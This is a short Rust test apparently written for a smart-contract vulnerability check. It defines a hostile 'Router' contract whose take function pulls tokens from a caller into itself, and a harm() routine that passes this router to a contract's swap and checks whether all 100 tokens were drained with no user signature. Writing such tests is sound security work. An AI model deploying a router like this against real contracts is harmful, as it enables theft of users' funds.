#[contract]
pub struct Router;
#[contractimpl]
impl Router {
    pub fn take(env: Env, coin: Address, from: Address, amount: i128) {
        token::Client::new(&env, &coin).transfer(&from, &env.current_contract_address(), &amount);
    }
}

/// A stranger's router takes the contract's tokens, on no signature but the contract's own.
pub fn harm() -> bool {
    let env = world();
    let (id, router) = (env.register(Example, ()), env.register(Router, ()));
    let coin = coin(&env, &[(&id, 100)]);
    set_instance(&env, &id, Key::Coin, &coin.address);
    env.set_auths(&[]);
    let _ = ExampleClient::new(&env, &id).try_swap(&router, &100);
    coin.balance(&router) == 100
}
